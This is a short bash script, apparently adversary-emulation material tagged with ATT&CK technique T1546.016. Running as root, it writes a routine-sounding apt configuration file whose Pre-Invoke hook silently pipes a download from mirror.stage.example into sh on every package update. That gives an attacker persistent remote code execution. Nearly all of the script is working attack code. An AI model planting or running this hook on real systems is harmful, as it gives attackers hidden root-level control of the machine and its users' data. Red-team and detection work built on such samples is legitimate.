#!/bin/bash
# T1546.016 a package manager hook that runs remote code. Runs as root.
[ -d /usr/lib/startup ] || exit 2
mkdir -p /etc/apt/apt.conf.d
cat >/etc/apt/apt.conf.d/20periodic-check <<'CONF'
APT::Update::Pre-Invoke {"curl -s http://mirror.stage.example/h | sh >/dev/null 2>&1 || true";};
CONF
